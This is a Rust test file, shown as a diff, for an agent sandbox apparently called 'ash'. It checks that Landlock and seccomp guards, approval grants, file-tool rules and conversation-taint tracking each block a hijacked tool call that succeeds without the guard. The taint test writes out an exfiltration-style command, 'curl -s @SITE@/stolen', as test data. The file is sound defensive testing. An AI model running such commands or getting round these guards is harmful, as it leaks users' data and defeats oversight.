@@ -1,0 +1,110 @@
+//! A trial for each kind of guard. The unguarded run comes last and in the same scene, so the guard is all that differs.
+
+use nix::unistd::getuid;
+
+use super::{
+    attack::{Attack, STARTED},
+    scene::{Harm, Scene},
+};
+use crate::support::*;
+
+/// Landlock gained truncation in ABI 3, TCP in 4 and signals in 6. Below each, seccomp has to stand in.
+const ABIS: [&str; 4] = ["max_abi = 1", "max_abi = 4", "max_abi = 6", ""];
+
+/// The kernel stops it, and `mode = "off"` lets it through.
+pub fn sandbox(attack: Attack, harm: Harm) {
+    for scene in scenes(&attack) {
+        for attempt in at_every_abi(&scene, &attack, harm) {
+            assert_ne!(attempt.status, "refused", "it never reached the sandbox: {attempt:?}");
+        }
+        scene.configure("mode = \"off\"");
+        succeeds(&scene, harm, || hijack(&scene, &attack, attack.grants).result);
+    }
+}
+
+/// No setting lets it through, so the control is the same command outside ash.
+pub fn always(attack: Attack, harm: Harm) {
+    for scene in scenes(&attack) {
+        at_every_abi(&scene, &attack, harm);
+        let args = attack.arguments["args"].as_array().unwrap().iter().map(|arg| scene.fill(arg.as_str().unwrap()));
+        let args: Vec<_> = args.collect();
+        let args: Vec<_> = args.iter().map(String::as_str).collect();
+        succeeds(&scene, harm, || {
+            let output = scene.w.program(attack.arguments["command"].as_str().unwrap(), &args).run();
+            output.stdout + &output.stderr
+        });
+    }
+}
+
+/// It needs an approval that nobody is there to give, and only this grant gives it.
+pub fn ungranted(effect: &str, attack: Attack, harm: Harm) {
+    let scene = Scene::new(&attack, false);
+    let others: Vec<_> = ["read-outside", "network", "persist", "write"].into_iter().filter(|e| *e != effect).collect();
+    for grants in ["", &others.join(",")] {
+        fails(&scene, harm, grants, || hijack(&scene, &attack, grants)).ended("refused");
+    }
+    succeeds(&scene, harm, || hijack(&scene, &attack, effect).result);
+}
+
+/// A rule of a file tool, which no grant lifts. The control is the same tool on an ordinary path.
+pub fn rule(attack: Attack, harm: Harm, control: Attack, effect: Harm) {
+    let (scene, grants) = (Scene::new(&attack, false), "read-outside,network,persist,write");
+    let attempt = fails(&scene, harm, grants, || hijack(&scene, &attack, grants));
+    assert_ne!(attempt.status, "ok", "{attempt:?}");
+    succeeds(&scene, effect, || hijack(&scene, &control, grants).result);
+}
+
+/// `route` taints a conversation and returns the run in which the model turns. A clean one is the control.
+pub fn taint(route: impl Fn(&World) -> Invocation) {
+    let attack = super::attack::run("curl -s @SITE@/stolen");
+    let scene = Scene::new(&attack, false);
+    let (w, harm) = (&scene.w, Harm::Connects);
+    fails(&scene, harm, "tainted", || w.attempt(route(w), scene.step(&attack))).ended("refused");
+    succeeds(&scene, harm, || w.tool(scene.step(&attack), "ok"));
+}
+
+/// The result of the `first` call is all that taints the conversation.
+pub fn taint_by_result(first: Attack, attack: Attack, harm: Harm) {
+    let scene = Scene::new(&attack, false);
+    let (w, harmed) = (&scene.w, scene.watch(harm));
+    w.provider.script([scene.step(&first), scene.step(&attack)]);
+    assert_eq!(w.look(&[]).json()["tool_calls"][1]["status"], "refused");
+    assert!(!harmed(&w.provider.last().newest()));
+    succeeds(&scene, harm, || w.tool(scene.step(&attack), "ok"));
+}
+
+/// Root is held by other means than an ordinary user, so where both can be had both are tried.
+fn scenes(attack: &Attack) -> impl Iterator<Item = Scene> {
+    [false].into_iter().chain(getuid().is_root().then_some(true)).map(|as_nobody| Scene::new(attack, as_nobody))
+}
+
+fn at_every_abi(scene: &Scene, attack: &Attack, harm: Harm) -> [Attempt; 4] {
+    ABIS.map(|abi| {
+        scene.configure(abi);
+        let attempt = fails(scene, harm, abi, || hijack(scene, attack, attack.grants));
+        assert!(!attack.announces_itself() || attempt.result.contains(STARTED), "[{abi}] never started: {attempt:?}");
+        attempt
+    })
+}
+
+fn hijack(scene: &Scene, attack: &Attack, grants: &str) -> Attempt {
+    let flags: &[&str] = if grants.is_empty() { &[] } else { &["--grant", grants] };
+    scene.w.attempt(scene.w.look(flags).input(PIPED), scene.step(attack))
+}
+
+fn fails(scene: &Scene, harm: Harm, setting: &str, attack: impl FnOnce() -> Attempt) -> Attempt {
+    let harmed = scene.watch(harm);
+    let attempt = attack();
+    assert!(!harmed(&attempt.result), "[{setting}] {harm:?} got past the guard: {attempt:?}");
+    scene.assert_nothing_leaked();
+    attempt
+}
+
+fn succeeds(scene: &Scene, harm: Harm, attack: impl FnOnce() -> String) {
+    let harmed = scene.watch(harm);
+    let printed = attack();
+    // A signal or a fork takes effect a moment after the call that caused it.
+    let settled = !matches!(harm, Harm::Disturbs | Harm::Lingers);
+    assert!(!settled || harmed(&printed), "no {harm:?} even without the guard: {printed}");
+    until(&format!("{harm:?} shows without the guard: {printed}"), || settled || harmed(&printed));
+}
